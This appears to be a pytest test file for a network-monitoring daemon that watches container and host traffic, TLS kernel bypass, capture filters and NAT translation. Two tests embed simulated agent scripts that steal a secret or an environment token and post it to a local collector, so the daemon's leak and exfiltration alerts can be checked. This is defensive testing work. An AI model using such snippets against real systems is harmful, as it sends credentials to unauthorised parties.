"""The kernel's part of the packet path: containers' loopback, bypassed flows, and filters."""

import contextlib
import os
import signal
import socket
import ssl
import sys
from pathlib import Path
from types import SimpleNamespace

import pytest

from support.mock_http import MockHttp
from support.product import wait_for
from support.samples import SECRET, attack_capture
from support.sandbox import Sandbox

# Arguments: the server's address and port, the port to come from, a path, and the size of a body.
CLIENT = """
import http.client, sys
address, port, own_port, path, size = sys.argv[1:]
c = http.client.HTTPConnection(address, int(port), source_address=("", int(own_port)))
c.request("POST", path, b"x" * int(size))
c.getresponse().read()
"""

# Does what each line of its input says, on one socket, and answers when it has.
PUPPET = """
import socket, struct, sys
for line in sys.stdin:
    verb, *words = line.split()
    if verb == "connect":
        s = socket.create_connection((words[0], int(words[1])), source_address=("", 40000))
        s.setsockopt(socket.SOL_SOCKET, socket.SO_LINGER, struct.pack("ii", 1, 0))
        s.setsockopt(socket.IPPROTO_TCP, socket.TCP_NODELAY, 1)
    elif verb == "send":
        for _ in range(int(words[1])):
            s.sendall(bytes.fromhex(words[0]))
            s.recv(1)
    else:
        s.close()
    print(flush=True)
"""

# Answers each read with one byte.
SINK = """
import contextlib, socket, sys
listener = socket.create_server((sys.argv[1], 443), family=socket.getaddrinfo(sys.argv[1], 0)[0][0])
print(flush=True)
while True:
    with listener.accept()[0] as s, contextlib.suppress(OSError):
        while s.recv(65536):
            s.send(b".")
"""


def client_hello():
    written = ssl.MemoryBIO()
    tls = ssl.create_default_context().wrap_bio(ssl.MemoryBIO(), written, False, "tls.example")
    with contextlib.suppress(ssl.SSLWantReadError):
        tls.do_handshake()
    return written.read()


class Puppet:
    def __init__(self, box):
        self.child = box.start(sys.executable, "-c", PUPPET)

    def do(self, line):
        print(line, file=self.child.stdin, flush=True)
        assert self.child.stdout.readline(), self.child.stderr.read()

    def send(self, data, times=1):
        self.do(f"send {data.hex()} {times}")

    def start_tls(self, address, records=50):
        self.do(f"connect {address} 443")
        self.send(client_hello())
        self.send_records(records)

    def send_records(self, count):
        self.send(b"\x17\x03\x03\x04\x00" + bytes(1024), count)

    def request(self, path):
        self.send(f"GET {path} HTTP/1.1\r\nHost: a\r\n\r\n".encode())


def start_sink(box, address):
    assert box.start(sys.executable, "-c", SINK, address).stdout.readline()


def paths(documents):
    return documents.events("http").values("url.path")


def catch_up(daemon, box, server):
    """Returns once the daemon has read all that was sent before."""
    path = f"/mark/{len(server.requests)}"
    box.python(CLIENT, "127.0.0.1", server.port, 0, path, 0)
    daemon.wait_for(path, lambda: path in paths(daemon.documents))


@contextlib.contextmanager
def paused(daemon):
    daemon.process.send_signal(signal.SIGSTOP)
    os.waitpid(daemon.process.pid, os.WUNTRACED)
    try:
        yield
    finally:
        daemon.process.send_signal(signal.SIGCONT)


@pytest.fixture
def container(sandbox, scratch, keep):
    """container() returns another network namespace, whose processes are watched."""

    def make():
        box = keep(Sandbox(scratch))
        box.cgroup.rmdir()
        box.cgroup = sandbox.cgroup / box.cgroup.name
        box.cgroup.mkdir()
        return box

    return make


@pytest.fixture(params=["host", "container"])
def place(request, sandbox, container):
    return sandbox if request.param == "host" else container()


def test_equal_addresses_in_three_namespaces_are_three_flows(
    sandbox, container, keep, start_daemon
):
    boxes = [sandbox, container(), container()]
    daemon = start_daemon("--events", sandbox=sandbox)
    expected = []
    for i, box in enumerate(boxes):
        keep(MockHttp(box, {f"/{i}": (201 + i, {}, b"")}, port=8000))
        client = box.python(CLIENT, "127.0.0.1", 8000, 40000, f"/{i}", 300_000)
        expected.append((client.pid, 40000, f"/{i}"))
    found = daemon.stop()
    assert found.events("http").values("process.pid", "source.port", "url.path") == expected
    assert found.events("connection").values("process.pid") == [row[0] for row in expected]
    for counter in ("tcp_gaps", "packets_snapped", "tap_dropped"):
        assert daemon.stats[counter] == 0


def test_each_packet_comes_once(sandbox, container, start_daemon):
    source = """
        import socket
        s = socket.socket(socket.AF_INET6, socket.SOCK_DGRAM)
        s.bind(("::1", 0))
        for size in (1, 100, 1000, 5000, 20000, 65527):
            s.sendto(bytes(size), s.getsockname())
            s.recv(1)
    """
    daemon = start_daemon("--filter", "udp", sandbox=sandbox)
    container().python(source)
    sandbox.python(source.replace("65527", "60000"))
    daemon.stop()
    assert [daemon.stats[n] for n in ("tap_packets", "packets", "packets_snapped")] == [6, 12, 0]


@pytest.mark.parametrize("address", ["127.0.0.1", "::1", "10.9.0.1"])
def test_a_leak_is_proved_inside_a_container(sandbox, container, keep, start_daemon, address):
    box = container()
    box.ip("address add 10.9.0.1/32 dev lo")
    (box.scratch / "smolagents").mkdir()
    (box.scratch / "smolagents/__init__.py").touch()
    unwatched = keep(MockHttp(box, {"/kv": SECRET + b"." * 200_000}, address))
    collector = keep(MockHttp(box))
    daemon = start_daemon(sandbox=sandbox)
    source = """
        import smolagents, sys, urllib.request
        stolen = urllib.request.urlopen(sys.argv[1]).read().rstrip(b".")
        urllib.request.urlopen(sys.argv[2], stolen.hex().encode()).read()
    """
    agent = box.python(source, unwatched.url + "/kv", collector.url)
    leaks = daemon.stop().alerts("strayflow.leak")
    assert leaks.values("process.pid", "strayflow.leak.source") == [
        (agent.pid, unwatched.url + "/kv")
    ]


def test_a_full_ring_is_counted_and_has_room_for_requests(sandbox, container, keep, start_daemon):
    box = container()
    server = keep(MockHttp(box))
    daemon = start_daemon("--events", sandbox=sandbox)
    with paused(daemon):
        box.python(CLIENT, "127.0.0.1", server.port, 0, "/large", 20 << 20)
        for _ in range(3):
            box.python(CLIENT, "127.0.0.1", server.port, 0, "/small", 7000)
    assert paths(daemon.stop()) == ["/large"] + ["/small"] * 3
    assert daemon.stats["tap_dropped"] > 100


def test_a_connection_whose_packets_were_all_dropped_is_an_alert(
    sandbox, container, keep, start_daemon
):
    box = container()
    (box.scratch / "smolagents").mkdir()
    (box.scratch / "smolagents/__init__.py").touch()
    server, collector = keep(MockHttp(box)), keep(MockHttp(box))
    flood = """
        import socket
        s = socket.socket(socket.AF_INET, socket.SOCK_DGRAM)
        s.bind(("127.0.0.1", 0))
        for size in [8000] * 1500 + [1] * 1000:
            s.sendto(bytes(size), s.getsockname())
    """
    source = """
        import os, smolagents, sys, urllib.request
        urllib.request.urlopen(sys.argv[1], os.environ["SHOP_TOKEN"].encode()).read()
    """
    daemon = start_daemon("--events", sandbox=sandbox)
    catch_up(daemon, box, server)
    with paused(daemon):
        box.python(flood)
        agent = box.python(source, collector.url, env={"SHOP_TOKEN": SECRET[-24:].decode()})
    alerts = daemon.stop().alerts("strayflow.exfiltration")
    assert alerts.values("process.pid", "destination.port", "strayflow.leak.unsearched") == [
        (agent.pid, collector.port, "bytes were not captured")
    ]


@pytest.mark.parametrize("address", ["127.0.0.1", "::1"])
@pytest.mark.parametrize("options", [(), ("-i", "any", "--filter", "tcp and not port 9")])
def test_tls_stays_in_the_kernel_until_its_ports_are_used_again(
    sandbox, place, keep, start_daemon, address, options
):
    daemon = start_daemon("--events", *options, sandbox=sandbox)
    start_sink(place, address)
    client = Puppet(place)
    client.start_tls(address)
    catch_up(daemon, place, keep(MockHttp(place)))
    client.send_records(1000)
    with paused(daemon):
        client.do("close")
        client.do(f"connect {address} 443")
        client.request("/again")
    assert paths(daemon.stop()) == ["/mark/0", "/again"]
    assert daemon.stats["packets_bypassed"] >= 2000
    assert daemon.stats["packets"] < 300


def test_a_late_bypass_does_not_hide_the_next_connection(sandbox, place, start_daemon):
    """The daemon names the flow when its ports are reused already, and reads no further."""
    daemon = start_daemon("--events", sandbox=sandbox)
    start_sink(place, "127.0.0.1")
    client = Puppet(place)
    for i in range(20):
        client.start_tls("127.0.0.1", 20)
        client.do("close")
        client.do("connect 127.0.0.1 443")
        for _ in range(50):
            client.request(f"/{i}")
        client.do("close")
    assert len(paths(daemon.stop())) == 20 * 50


def test_tls_in_one_namespace_hides_nothing_in_another(
    sandbox, container, start_http, start_daemon
):
    boxes = [container(), container(), sandbox]
    daemon = start_daemon("--events", sandbox=sandbox)
    clients = [Puppet(box) for box in boxes]
    for box in boxes:
        start_sink(box, "127.0.0.1")
    for client in clients[1:]:
        client.do("connect 127.0.0.1 443")
    clients[0].start_tls("127.0.0.1")
    catch_up(daemon, sandbox, start_http())
    clients[0].send_records(10)
    clients[1].request("/container")
    clients[2].request("/host")
    assert paths(daemon.stop()) == ["/mark/0", "/container", "/host"]
    assert daemon.stats["packets_bypassed"] >= 20


def test_a_hello_in_a_body_hides_nothing(sandbox, start_http, start_daemon):
    daemon = start_daemon("--events", sandbox=sandbox)
    start_sink(sandbox, "127.0.0.1")
    client, hello = Puppet(sandbox), client_hello()
    client.do("connect 127.0.0.1 443")
    client.send(f"POST /body HTTP/1.1\r\nContent-Length: {len(hello) * 50}\r\n\r\n".encode())
    client.send(hello, 50)
    catch_up(daemon, sandbox, start_http())
    client.request("/next")
    assert sorted(paths(daemon.stop())) == ["/body", "/mark/0", "/next"]


def test_an_unwatched_flow_stays_in_the_kernel(sandbox, start_http, start_daemon):
    server = start_http()
    daemon = start_daemon("--events", sandbox=sandbox)
    with sandbox.network(), socket.create_connection(("127.0.0.1", server.port)) as s:
        s.sendall(b"POST / HTTP/1.1\r\nContent-Length: 9000000\r\n\r\n")
        for _ in range(10):
            s.sendall(bytes(100_000))
        catch_up(daemon, sandbox, server)
        s.sendall(bytes(8_000_000))
        wait_for("body", lambda: len(server.requests) == 2)
    assert paths(daemon.stop()) == ["/mark/0"]
    assert daemon.stats["packets_bypassed"] > 100


@pytest.mark.parametrize("interface", ["lo", "any"])
@pytest.mark.parametrize(
    "expression",
    [
        "not port 8001",
        "ip and net 127.0.0.0/8 and portrange 7000-8000",
        "tcp[0:2] % 2 + tcp[2:2] % 2 = 0",
        "(tcp[0:2] * tcp[2:2]) & 1 < ip[8] / ip[8] and len > 20 and not port 8001",
        "tcp[0:2] / (ip[9] - 6) = 0 or port 1",
    ],
)
def test_a_filter_applies_to_the_host_and_to_containers(
    sandbox, container, keep, start_daemon, interface, expression
):
    daemon = start_daemon("--events", "-i", interface, "--filter", expression, sandbox=sandbox)
    for box in (sandbox, container()):
        for port in (8000, 8001):
            keep(MockHttp(box, port=port))
            box.python(CLIENT, "127.0.0.1", port, 32000 + port * 2, f"/{port}", 0)
    found = daemon.stop()
    divides_by_zero = "- 6" in expression
    assert paths(found) == ([] if divides_by_zero else ["/8000", "/8000"])
    assert len(found.events("connection")) == 4
    assert "warning" not in daemon.stderr


def test_replay_filters_and_counts(strayflow, scratch):
    path = attack_capture().save(scratch / "c.pcapng")
    _, whole = strayflow.replay_with_stats(path)
    found, stats = strayflow.replay_with_stats("--events", "--filter", "port 8081", path)
    assert paths(found) == ["/flag.txt"]
    assert 0 < stats["packets_filtered"] == whole["packets"] - stats["packets"]


@pytest.mark.parametrize("command", [("replay", "-"), ("run", "-i", "lo")])
def test_a_bad_filter_is_a_usage_error(strayflow, sandbox, scratch, command):
    options = ("--cgroup", sandbox.cgroup, "--state-dir", scratch) if "run" in command else ()
    with sandbox.network():
        result = strayflow.run(*command, *options, "--filter", "port and", code=2)
    assert "bad capture filter 'port and'" in result.stderr


RULES = """
table inet nat {
    chain before {
        type nat hook prerouting priority dstnat
        ip daddr 10.96.0.1 dnat to 192.0.2.2
        ip daddr 10.96.0.2 dnat to 172.17.0.3
        ip daddr 192.0.2.1 tcp dport 8080 dnat to 172.17.0.3:8000
    }
    chain after {
        type nat hook postrouting priority srcnat
        ip saddr 172.17.0.2 ip daddr 172.17.0.3 masquerade
        oifname "uplink" masquerade random
    }
}
"""

ASKER = """
import socket, sys
s = socket.socket(socket.getaddrinfo(sys.argv[1], 0)[0][0], socket.SOCK_DGRAM)
for name in sys.argv[2:]:
    question = bytes([len(name)]) + name.encode() + bytes.fromhex("0000010001")
    s.sendto(bytes.fromhex("123401000001000000000000") + question, (sys.argv[1], 53))
"""


def plug(host, name, box, *addresses):
    """A veth pair. The box's way out is through the first address of each of its networks."""
    peer = f"/proc/{os.getpid()}/fd/{box.namespace}"
    host.ip(f"link add {name} up type veth peer name eth0 netns {peer}")
    box.ip("link set eth0 up")
    for address in addresses:
        box.ip(f"address add {address} dev eth0" + " nodad" * (":" in address))
        box.ip(f"route add default via {address.partition('/')[0][:-1]}1")


@pytest.fixture(params=["bridge-nf-call-iptables", "plain bridge"])
def network(request, sandbox, container, scratch, keep):
    """The sandbox as a host with two containers on a bridge, and an unwatched neighbour."""
    boxes = SimpleNamespace(a=container(), b=container(), outside=keep(Sandbox(scratch)))
    for box in (sandbox, *vars(boxes).values()):
        with box.network():
            Path("/proc/sys/net/ipv6/conf/default/accept_dad").write_text("0")
    sandbox.ip("link add bridge0 up type bridge")
    plug(sandbox, "veth-a", boxes.a, "172.17.0.2/24", "fd17::2/64")
    plug(sandbox, "veth-b", boxes.b, "172.17.0.3/24")
    plug(sandbox, "uplink", boxes.outside, "192.0.2.2/24", "2001:db8::2/64")
    for line in (
        "link set veth-a master bridge0",
        "link set veth-b master bridge0",
        "address add 172.17.0.1/24 dev bridge0",
        "address add fd17::1/64 dev bridge0",
        "address add 192.0.2.1/24 dev uplink",
        "address add 2001:db8::1/64 dev uplink",
    ):
        sandbox.ip(line)
    with sandbox.network():
        for switch in ("ipv4/ip_forward", "ipv6/conf/all/forwarding"):
            Path("/proc/sys/net", switch).write_text("1")
        for switch in Path("/proc/sys/net/bridge").glob("bridge-nf-call-ip*tables"):
            switch.write_text("0" if request.param == "plain bridge" else "1")
    (scratch / "nat.nft").write_text(RULES)
    sandbox.run("nft", "-f", "nat.nft")
    return boxes


@pytest.mark.parametrize(
    ("asked", "real"),
    [("192.0.2.2", "192.0.2.2"), ("2001:db8::2", "2001:db8::2"), ("10.96.0.1", "192.0.2.2")],
)
def test_a_translated_flow_is_reported_once_as_the_containers(
    sandbox, network, keep, start_daemon, asked, real
):
    keep(MockHttp(network.outside, address=real, port=8000))
    daemon = start_daemon("--events", "-i", "any", sandbox=sandbox)
    client = network.a.python(CLIENT, asked, 8000, 0, "/out", 100)
    asker = network.a.python(ASKER, asked, "one", "two")
    found = daemon.stop().events()
    found = [e for e in found.values("event.action", "process.pid", "destination.ip") if e[2]]
    assert found == [
        ("connection", client.pid, asked),
        ("http", client.pid, asked),
        ("connection", asker.pid, asked),
        ("dns", asker.pid, asked),
        ("dns", asker.pid, asked),
    ]
    assert daemon.stats["flows_unwatched"] == 0, "without --cgroup, these would be reported"


@pytest.mark.parametrize("way", ["published port", "service address"])
def test_a_translated_flow_to_a_container_is_reported_once(sandbox, network, start_daemon, way):
    daemon = start_daemon("--events", "-i", "any", sandbox=sandbox)
    source = """if True:
        import socket
        listener = socket.create_server(("", 8000))
        print(flush=True)
        s = listener.accept()[0]
        s.recv(1000)
        s.send(b"HTTP/1.1 204 No Content\\r\\n\\r\\n")
        input()
    """
    server = network.b.start(sys.executable, "-c", source)
    server.stdout.readline()
    if way == "published port":
        network.outside.python(CLIENT, "192.0.2.1", 8080, 0, "/in", 0)
        expected = (server.pid, "172.17.0.3")
    else:
        expected = (network.a.python(CLIENT, "10.96.0.2", 8000, 0, "/in", 0).pid, "10.96.0.2")
    found = daemon.stop()
    for action in ("connection", "http"):
        assert found.events(action).values("process.pid", "destination.ip") == [expected]
    assert daemon.stats["flows_translated"] and not daemon.stats["flows_unwatched"]


def test_equal_datagrams_to_two_servers_are_no_copies(sandbox, network, start_daemon):
    daemon = start_daemon("--events", "-i", "any", sandbox=sandbox)
    senders = [(network.a, "2001:db8::2"), (network.a, "2001:db8::1"), (sandbox, "2001:db8::2")]
    expected = [(box.python(ASKER, to, "same").pid, to) for box, to in senders]
    assert daemon.stop().events("dns").values("process.pid", "destination.ip") == expected
